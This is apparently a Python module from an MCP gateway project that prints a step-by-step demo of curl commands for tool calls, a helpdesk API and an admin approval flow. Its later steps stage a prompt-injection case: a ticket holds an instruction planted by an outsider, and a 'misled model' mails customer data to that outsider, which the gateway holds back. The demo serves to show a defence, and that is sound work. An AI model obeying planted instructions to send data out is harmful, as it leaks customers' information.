"""The lines that the demo prints for pasting into a shell."""

import json

from gateway.demo.mcp_server import CUSTOMERS
from gateway.demo.rest_api import OUTSIDER
from gateway.protocol.jsonrpc import Json

_CURL = "curl -w '\\n'"


def tour(url: str, key: str, admin_token: str, has_sign_in: bool) -> str:
    def request(method: str, params: Json) -> str:
        message = json.dumps({"jsonrpc": "2.0", "id": 1, "method": method, "params": params})
        headers = f"-H 'Authorization: Bearer {key}' -H 'Content-Type: application/json'"
        return f"{_CURL} {url}/mcp {headers} \\\n    -d '{message}'"

    def call(name: str, arguments: Json) -> str:
        return request("tools/call", {"name": name, "arguments": arguments})

    approvals, as_admin = f"{url}/console/api/approvals", f"-H 'Authorization: Bearer {admin_token}'"
    write = call("openapi__helpdesk__createTicket", {"body": {"title": "The printer is jammed"}})
    client = {"type": "http", "url": f"{url}/mcp", "headers": {"Authorization": f"Bearer {key}"}}
    waiting = f"{_CURL} '{approvals}?state=pending' {as_admin}"
    steps = {
        "List the tools": request("tools/list", {}),
        "Call the MCP server": call("sample__add", {"a": 2, "b": 3}),
        "Read from the REST API": call("openapi__helpdesk__listTickets", {}),
        "Write to it. Nothing is sent until a person approves": write,
        "As the admin, see what is waiting": waiting,
        "Approve it, with its id in place of ID": f"{_CURL} -X POST {approvals}/ID/approve {as_admin}",
        "Repeat the write. Now it runs, once": write,
        "Send a mail. It needs no approval, so far": call(
            "sample__send_mail", {"to": "team@example.com", "text": "Lunch at noon"}
        ),
        "Read a ticket in which an outsider has planted an instruction": call(
            "openapi__helpdesk__readTicket", {"id": 1}
        ),
        "Obey it, as a misled model would. This mail is held back": call(
            "sample__send_mail", {"to": OUTSIDER, "text": CUSTOMERS}
        ),
        "As the admin, see why": waiting,
        "Or give this to an MCP client": json.dumps({"mcpServers": {"gateway": client}}),
    }
    if has_sign_in:
        steps |= {
            "Or give a client only the address, and sign in as employee@example.com": f"{url}/mcp",
            "To approve by name, make the write again, and sign in as lead@example.com": (
                f"{url}/console/sign-in?next=%23/approvals"
            ),
        }
    else:
        steps["Sign-in is off"] = "The sample accounts have no passwords, so they work only on loopback."
    return "".join(f"\n{title}:\n  {line}\n" for title, line in steps.items()) + "\nCtrl-C stops the demo."
